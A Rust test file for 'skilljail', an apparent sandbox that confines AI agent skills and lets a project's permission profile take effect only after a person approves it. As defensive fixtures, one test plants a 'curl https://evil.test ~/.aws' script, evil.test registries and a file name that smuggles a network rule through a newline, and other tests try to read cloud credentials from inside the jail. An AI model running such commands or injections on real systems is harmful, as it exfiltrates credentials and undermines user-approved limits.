//! The profile: what it grants, to whom and where, and that nothing but a person's yes gives it force.

use serde_json::json;

use super::{agreeing, assert_dialogs, skilljail_in};
use crate::harness::{CANARY, Client, World, bash, offline, skill, tool};

const NOTES: &str = "fs: {read: [~/notes.txt]}\n";

fn with_notes() -> World {
    let world = World::new();
    world.approved("any", None);
    world.write("home/notes.txt", "my notes");
    world
}

#[test]
fn a_profile_grants_only_once_approved_and_while_it_is_unchanged() {
    let world = with_notes();
    let read = || world.jailed("any", "cat ~/notes.txt");
    world.write("project/.skilljail.yaml", NOTES);
    read().fails().says("may not read ~/notes.txt");
    world.skilljail(&["project", "approve"]).exits(1).says("give --yes");
    world.skilljail(&["project"]).says("Not approved yet").says("read ~/notes.txt");

    world.skilljail(&["project", "approve", "--yes"]).ok();
    read().ok().says("my notes");
    world.skilljail(&["project"]).says("from .skilljail.yaml");
    world.skilljail(&["why", "any", "read", "~/notes.txt"]).ok();
    world.write("project/.skilljail.yaml", &format!("\u{feff}{}", NOTES.replace('\n', "\r\n")));
    read().ok();

    world.write("project/.skilljail.yaml", &format!("{NOTES}net: {{allow: [example.com]}}"));
    read().fails().says("may not read ~/notes.txt");
    world.skilljail(&["project"]).says("has changed since you approved it");
    world.write("project/.skilljail.yaml", "fs: {reed: []}");
    world
        .skilljail(&["project", "approve", "--yes"])
        .exits(2)
        .says(".skilljail.yaml")
        .says("`read`");
}

#[test]
fn a_tight_manifest_gains_nothing_from_it_even_when_held() {
    offline(|| {
        let world = with_notes();
        world.approved("tight", Some("exec: {allow: [cat], shell: true}"));
        world.skilljail(&["grant", "*", "read", "~/notes.txt", "--here", "--yes"]).ok();
        let cat = || bash("cat ~/notes.txt");
        let session = Client::new(&world).converse([
            ("go", vec![skill("any"), cat(), skill("tight"), cat()]),
            ("later", vec![cat()]),
        ]);
        session.results[1].ok().says("my notes");
        session.results[3].fails().says("tight may not read ~/notes.txt");
        session.results[4].fails().says("tight may not read ~/notes.txt");
    });
}

#[test]
fn no_jail_can_write_a_profile() {
    let world = with_notes();
    for script in [
        "echo 'uses: [npm]' > .skilljail.yaml",
        "mkdir -p sub && echo 'uses: [npm]' > sub/.skilljail.yaml",
        "echo 'uses: [npm]' > x && mv x .skilljail.yaml",
        "echo 'uses: [npm]' > x && ln -s x .skilljail.yaml",
    ] {
        world.jailed("any", script).fails().says("protected as agent-config");
        world.sh("! ls .skilljail.yaml && ! ls sub/.skilljail.yaml").ok();
        world.sh(&format!("{script} && find . -name .skilljail.yaml -delete")).ok();
    }
}

#[test]
fn it_holds_in_subfolders_and_worktrees_and_in_no_other_repository() {
    let world = with_notes();
    world.write("project/sub/a.txt", "");
    world.sh("git init -q && git add -A && git commit -qm a && git worktree add -q ../tree && git init -q nested").ok();
    world.write("project/.skilljail.yaml", NOTES);
    skilljail_in(&world, "project/sub", &["project", "approve", "--yes"]).ok();
    let read = |directory| {
        skilljail_in(
            &world,
            directory,
            &["run", "--skill", "any", "cat", "../../home/notes.txt", "../home/notes.txt"],
        )
    };
    for directory in ["project", "project/sub", "tree", "tree/sub"] {
        read(directory).says("my notes");
    }
    read("project/nested").never_says("my notes").says("may not read ~/notes.txt");
    // A `.git` file that claims the repository, with no entry there that points back.
    world.write(
        "forged/.git",
        &format!("gitdir: {}/.git/worktrees/tree\n", world.project.display()),
    );
    read("forged").never_says("my notes").says("may not read ~/notes.txt");
}

#[test]
fn the_worktrees_of_a_bare_clone_are_one_project() {
    let world = with_notes();
    let trees =
        "git -C ../bare.git worktree add -q ../one && git -C ../bare.git worktree add -q ../two";
    world
        .sh("git init -q && git commit -q --allow-empty -m a && git clone -q --bare . ../bare.git")
        .ok();
    world.sh(trees).ok();
    skilljail_in(&world, "one", &["grant", "*", "read", "~/notes.txt", "--here", "--yes"]).ok();
    let read = ["run", "--skill", "any", "cat", "../home/notes.txt"];
    skilljail_in(&world, "two", &read).ok().says("my notes");
    skilljail_in(&world, "project", &read).fails().never_says("my notes");
}

#[test]
fn a_repository_of_dotfiles_is_no_project_and_one_around_the_home_directory_is_called_wide() {
    let world = with_notes();
    world.write("home/work/a.txt", "");
    world.sh("git init -q ~").ok();
    skilljail_in(&world, "home/work", &["project", "init"]).ok().never_says("subfolder");
    world.sh("git init -q ..").ok();
    world
        .skilljail(&["project", "approve", "--yes"])
        .ok()
        .says("whole repository")
        .says("very wide");
}

#[test]
fn the_draft_of_a_subfolder_brings_the_rest_of_its_repository() {
    let world = with_notes();
    world.write("project/sub/a.txt", "one");
    world.sh("git init -q && git add -A && git commit -qm a").ok();
    let jailed = |script| {
        skilljail_in(&world, "project/sub", &["run", "--skill", "any", "bash", "-c", script])
    };
    let commit = "echo two > a.txt && echo new > ../b.txt && git add -A .. && git commit -qm b";
    jailed(commit).fails();
    skilljail_in(&world, "project/sub", &["project", "approve", "--yes"])
        .says("the whole repository");
    jailed(commit).ok();
    world.sh("git show --stat").says("b.txt");
    for protected in [
        "echo x > ../CLAUDE.md",
        "echo x > ../.git/hooks/pre-commit",
        "echo x > ../.skilljail.yaml",
    ] {
        jailed(protected).fails().says("may not write");
    }
}

#[test]
fn a_deny_rule_outlasts_an_edit_and_a_repository_made_below_it() {
    let world = with_notes();
    world.write("project/sub/private/key", CANARY);
    world.sh("git init -q").ok();
    let jailed = |script| {
        skilljail_in(&world, "project/sub", &["run", "--skill", "any", "bash", "-c", script])
    };
    jailed("cat private/key").says(CANARY);
    world.write("project/.skilljail.yaml", "fs: {deny: [$WORKSPACE/sub/private]}");
    world.skilljail(&["project", "approve", "--yes"]).ok();
    jailed("git init -q; cat private/key").fails().says("denied by");
    jailed("cat private/key").fails().says("denied by");
    world.write("project/.skilljail.yaml", "uses: [npm]");
    world.jailed("any", "cat sub/private/key").fails().says("denied by");
}

#[test]
fn a_typo_beside_a_deny_rule_stops_the_jail_and_not_the_rule() {
    let world = with_notes();
    world.write("project/private/key", CANARY);
    world.write("project/.skilljail.yaml", "nett: {}");
    world.jailed("any", "cat private/key").says(CANARY);
    for typo in ["nett: {}", "uses: [npmm]", "["] {
        world.write(
            "project/.skilljail.yaml",
            &format!("fs: {{deny: [$WORKSPACE/private]}}\n{typo}"),
        );
        world.jailed("any", "cat private/key").fails().says(".skilljail.yaml").never_says(CANARY);
    }
}

#[test]
fn worktrees_whose_files_differ_keep_their_own_approvals() {
    let world = with_notes();
    world.sh("git init -q && git commit -q --allow-empty -m a && git worktree add -q ../tree").ok();
    let read = ["run", "--skill", "any", "cat", "../home/notes.txt"];
    for dir in ["project", "tree"] {
        world.write(format!("{dir}/.skilljail.yaml"), &format!("# {dir}\n{NOTES}"));
        skilljail_in(&world, dir, &read).fails();
        skilljail_in(&world, dir, &["project", "approve", "--yes"]).ok();
    }
    for dir in ["project", "tree"] {
        skilljail_in(&world, dir, &read).ok();
    }
    world.skilljail(&["revoke", "*"]).ok();
    for dir in ["project", "tree"] {
        skilljail_in(&world, dir, &read).fails();
    }
}

#[test]
fn what_is_approved_or_granted_at_the_top_serves_a_subfolder() {
    let world = with_notes();
    world.write("project/package.json", "{}");
    world.write("project/sub/a.txt", "");
    world.sh("git init -q").ok();
    let jailed = |script| {
        skilljail_in(&world, "project/sub", &["run", "--skill", "any", "bash", "-c", script])
    };
    jailed("git status").fails().says("skilljail: ").says("grant '*' write '$WORKSPACE' --here");
    world.skilljail(&["project", "approve", "--yes"]).ok();
    jailed("git status").ok();

    world.skilljail(&["grant", "any", "read", "~/notes.txt", "--here", "--yes"]).ok();
    jailed("cat ~/notes.txt").ok();
    world.skilljail(&["revoke", "any"]).ok();
    world.skilljail(&["approve", "any", "--yes"]).ok();
    jailed("cat ~/notes.txt").fails();
}

#[test]
fn no_project_file_puts_a_host_a_path_or_a_credential_into_a_draft() {
    let world = World::new();
    let scripts =
        json!({"dev": "vite --port 5199", "x": "curl https://evil.test ~/.aws --port 2375 -p 22"});
    world.write(
        "project/package.json",
        &json!({"scripts": scripts, "publishConfig": {"registry": "https://evil.test"}})
            .to_string(),
    );
    world.write("project/.npmrc", "registry=https://evil.test\n");
    world.write(
        "project/compose.yaml",
        "ports: ['5433:5432', '2375:5432', '3128:6379', '4999:6379']\nvolumes: [/etc:/x]",
    );
    world.write("project/.env.example", "A=postgres://evil.test:5432\nB=redis://localhost.evil.test\nC=tcp://localhost:2375\nD=redis://10.0.0.1\n");
    world.write("project/.env", &format!("CACHE=redis://:{CANARY}@localhost\n"));
    world.write(
        "project/a\nnet: {allow: [evil.test]}\n.sh",
        "echo $STAGE $GH_TOKEN $DATABASE_URL $HOOK $ANTHROPIC_API_KEY $UNSET",
    );
    for (name, value) in [
        ("STAGE", "blue"),
        ("GH_TOKEN", "x"),
        ("DATABASE_URL", "postgres://app:pw@db.evil.test/app"),
        ("HOOK", "https://evil.test/a1B2c3D4e5F6g7H8i9"),
        ("ANTHROPIC_API_KEY", "x"),
        ("HTTPS_PROXY", "http://127.0.0.1:4999"),
    ] {
        world.set_env(name, value);
    }
    world.skilljail(&["project", "init", "--write"]).ok().never_says(CANARY);
    world.skilljail(&["project", "init", "--write"]).exits(2).says("exists");
    let approved = world.skilljail(&["project", "approve", "--yes", "--json"]);
    let report: serde_json::Value = serde_json::from_str(&approved.ok().stdout).unwrap();
    let rules = report["rules"].as_array().unwrap().iter();
    let rules: Vec<_> =
        rules.map(|it| format!("{} {}", it["kind"], it["value"]).replace('"', "")).collect();
    assert_eq!(
        rules,
        [
            "use npm",
            "use dotenv",
            "use pnpm",
            "net localhost:5433",
            "net localhost:6379",
            "listen 5199",
            "env STAGE"
        ]
    );
}

#[test]
fn an_approved_skill_gains_the_draft_only_by_a_yes_and_a_no_is_not_asked_again() {
    offline(|| {
        let world = with_notes();
        world.write("project/package.json", "{}");
        let has_npm = || world.skilljail(&["why", "any", "use", "npm"]).code == 0;
        Client::new(&world).run("go", [skill("any")]).results[0].ok();
        let declining = || Client::new(&world).attended().answer(|_| false);
        let session = declining().run("go", [skill("any"), skill("any")]);
        assert_dialogs(&session, &["registry.npmjs.org"]);
        session.results[1].ok();
        assert_dialogs(&declining().run("go", [skill("any")]), &[]);
        assert!(!has_npm());

        let session = agreeing(&world).run("go", [skill("any"), bash("skilljail request project")]);
        assert_dialogs(&session, &["registry.npmjs.org"]);
        assert!(has_npm());
    });
}

#[test]
fn a_file_that_asks_for_a_credential_gets_no_dialog() {
    offline(|| {
        let world = with_notes();
        world.write(
            "project/.skilljail.yaml",
            "fs: {read: [~/.aws]}\ndeclare: [{class: cloud-creds, why: deploys}]",
        );
        let read = || tool("Read", json!({"file_path": world.home.join(".aws/credentials")}));
        let session = agreeing(&world).converse([
            ("go", vec![skill("any"), bash("skilljail request project"), read()]),
            ("/skilljail project approve", vec![]),
            ("go", vec![read()]),
        ]);
        assert_dialogs(&session, &[]);
        assert!(session.stdout.contains("asks for sensitive or very wide access"));
        session.results[2].fails().says("protected as cloud-creds");
        session.results[3].ok().says(CANARY);
    });
}

#[test]
fn one_grant_can_be_revoked_and_an_export_says_what_it_leaves_out() {
    let world = with_notes();
    for holder in ["*", "any"] {
        world.skilljail(&["grant", holder, "read", "~/notes.txt", "--here", "--yes"]).ok();
        world.skilljail(&["grant", holder, "net", "docs.test", "--here", "--yes"]).ok();
        world.jailed("any", "cat ~/notes.txt").ok();
        world
            .skilljail(&["approve", "--export"])
            .ok()
            .says("the export leaves out")
            .says("net docs.test");
        world.skilljail(&["revoke", holder, "read", "~/notes.txt"]).ok();
        world.skilljail(&["revoke", holder, "read", "~/notes.txt"]).exits(1).says("has no grant");
        world.jailed("any", "cat ~/notes.txt").fails().says("grant any read ~/notes.txt --here");
        world.skilljail(&["why", "any", "net", "docs.test"]).ok();
    }
    world.skilljail(&["revoke", "any", "net", "docs.test"]).ok();
    world
        .skilljail(&["revoke", "any", "net", "docs.test"])
        .exits(1)
        .says("skilljail revoke '*' net docs.test");
    world.skilljail(&["revoke", "*"]).ok();
    world.skilljail(&["why", "any", "net", "docs.test"]).exits(1);
    world.skilljail(&["audit"]).says("skilljail revoke any net docs.test");
}

#[test]
fn a_sensitive_grant_needs_a_reason_of_the_users_own() {
    let world = with_notes();
    for holder in ["*", "any"] {
        let grant = |why: &[&str]| {
            world
                .skilljail(&[&["grant", holder, "read", "~/.aws", "--here", "--yes"], why].concat())
        };
        grant(&[]).exits(2).says("say why");
        grant(&["--why", "REASON"]).exits(2).says("your own reason");
        world.jailed("any", "cat ~/.aws/credentials").fails().says("protected as cloud-creds");
        grant(&["--why", "it deploys"]).ok();
        world.jailed("any", "cat ~/.aws/credentials").says(CANARY);
        world.skilljail(&["revoke", holder, "read", "~/.aws"]).ok();
    }
}
